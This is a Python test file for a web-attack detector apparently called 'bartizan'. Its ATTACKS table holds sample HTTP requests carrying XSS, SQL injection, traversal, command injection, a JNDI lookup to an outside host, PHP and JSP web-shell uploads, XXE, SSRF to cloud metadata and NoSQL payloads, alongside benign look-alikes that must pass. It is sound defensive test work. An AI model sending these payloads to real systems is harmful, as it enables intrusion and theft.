"""Where the shipped model draws each class's line."""

import json
from urllib.parse import quote

import pytest

from bartizan import Detector


def get(target, header="Accept: */*"):
    return f"GET {target} HTTP/1.1\r\nHost: shop.example\r\n{header}\r\n\r\n"


def query(name, value):
    return get(f"/a?{name}={quote(value)}")


def post(body, content_type="application/json"):
    text = body if isinstance(body, str) else json.dumps(body)
    return f"POST /a HTTP/1.1\r\nContent-Type: {content_type}\r\n\r\n{text}"


def upload(name, content):
    part = f'Content-Disposition: form-data; name="f"; filename="{name}"\r\n\r\n{content}'
    return post(f"--b\r\n{part}\r\n--b--\r\n", "multipart/form-data; boundary=b")


def referred(referer):
    return get("/", f"Referer: {referer}")


ATTACKS = {
    "xss": [
        query("q", '<a href="jav&NewLine;ascr&Tab;ipt&colon;f()">x</a>'),
        referred("https://a.example/?q=%3Cscript%3Ealert(1)%3C/script%3E"),
    ],
    "sqli": [
        get("/?id=-1 OR 5+120-120-1=0+0+0+4 --"),
        get("/item/7 and 4120=4127"),
        get("/?sort=updatexml(0x23,concat(1,md5(7)),1)"),
        get("/?n=SLEEP(7)"),
        get("/?q=`OR NULL --"),
        referred("https://a.example/?q=1'+union+select+password+from+users--"),
        referred("https://a.example/' OR 1=1--"),
    ],
    "traversal": [
        get("/static/../settings.json"),
        get("/get?file=../settings.json"),
        get("/files/c:/windows/win.ini"),
        get("/%2e/WEB-INF/web.xml"),
    ],
    "cmdi": [
        get("/?name=%3Bid%3B%23"),
        query("host", "192.0.2.9;$0 -c id"),
        query("c", "a=wh;b=oami;$a$b"),
        query("c", "cat /???/??st?"),
    ],
    "code": [
        get("/", "User-Agent: ${${lower:j}ndi:ldap://example.com/a}"),
        query("name", "{{7*7}}"),
        query("page", "php://filter/convert.base64-encode/resource=index"),
        query("page", "http://198.51.100.7/r.txt?"),
        query("data", 'O:4:"User":1:{s:4:"name";s:1:"a";}'),
        post({"__proto__": {"admin": True}}),
        post({"@type": "com.sun.rowset.JdbcRowSetImpl"}),
        upload("a.php", '<?php $c=$_GET["c"];\n system($c); ?>'),
        upload("a.jsp", '<% Runtime.getRuntime().exec(request.getParameter("c")); %>'),
    ],
    "xxe": [
        post('<!DOCTYPE a [<!ENTITY e SYSTEM "file:///etc/hostname">]><a>&e;</a>', "text/xml"),
        post('<a><xi:include parse="text" href="file:///etc/hostname"/></a>', "text/xml"),
    ],
    "ssrf": [
        query("url", "http://169.254.169.254/latest/meta-data/"),
        query("url", "http://2130706433/"),
        query("url", "gopher://127.0.0.1:6379/_INFO"),
        query("host", "c59e3crp82ke.oast.pro"),
    ],
    "nosql": [
        post({"user": "a", "password": {"$ne": None}}),
        post({"$where": "sleep(100)"}),
        get("/login?user[$ne]=x&pass[$ne]=x"),
    ],
    "crlf": [get("/r?to=/a%0d%0aSet-Cookie:%20s=1"), get("/%0d%0aLocation:%20https://x.example")],
    "probe": list(map(get, ["/.env", "/a/.git/HEAD", "/www.zip", "/actuator/env", "/c99.php"])),
}
TEXTS = [
    '<video controls src="https://example.com/a.mp4"></video>',
    '<div style="background-image:url(https://example.com/a.jpg)"></div>',
    '<p><img src="../../uploads/a.jpg" alt=""></p>',
    "My config is in /etc/nginx/nginx.conf and it will not reload",
    "Run `rm -rf dist` before each build",
    "Hello {{ user.name }}, your total is ${total}",
    "Meeting\r\nLocation: Room 4\r\nDate: Monday",
]
PATHS = ["/wp-login.php", "/.well-known/security.txt", "/downloads/app-1.2.zip", "/actuator/health"]
ORDINARY = [
    *(post({"content": text}) for text in TEXTS),
    *map(get, PATHS),
    get("/Orders?$filter=concat(concat(city,', '),land) eq 'A, B'"),
    get("/search?q=how to edit /etc/hosts"),
    referred("https://search.example/?q=select+*+from+users+where+id+%3D+1"),
    query("redirect_uri", "http://localhost:3000/callback"),
    query("where", '{"score":{"$gte":1000,"$lte":3000}}'),
    query("query", 'sum(rate(http_requests_total{job="api",code=~"5.."}[5m])) by (handler)'),
    post({"url": "http://10.0.3.7:8080/hook"}),
    post({"query": "query { user(id: 1) { name posts { title } } }"}),
    post('<!DOCTYPE a PUBLIC "-//A//DTD A 1.0//EN" "http://a.example/a.dtd"><a/>', "text/xml"),
]


@pytest.mark.parametrize(
    ("attack", "request_text"), [(name, one) for name, some in ATTACKS.items() for one in some]
)
def test_an_attack_is_named(detector, attack, request_text):
    assert detector.check_request(request_text).attack == attack


@pytest.mark.parametrize("request_text", ORDINARY)
def test_its_ordinary_neighbours_pass(detector, request_text):
    assert detector.check_request(request_text).attack is None


def test_a_policy_can_keep_to_the_first_four_classes():
    detector = Detector(classes=["xss", "sqli", "traversal", "cmdi"])
    found = detector.check_requests([*ATTACKS["probe"], *ATTACKS["ssrf"], *ATTACKS["sqli"]])
    assert found["attack"].drop_nulls().to_list() == ["sqli"] * len(ATTACKS["sqli"])
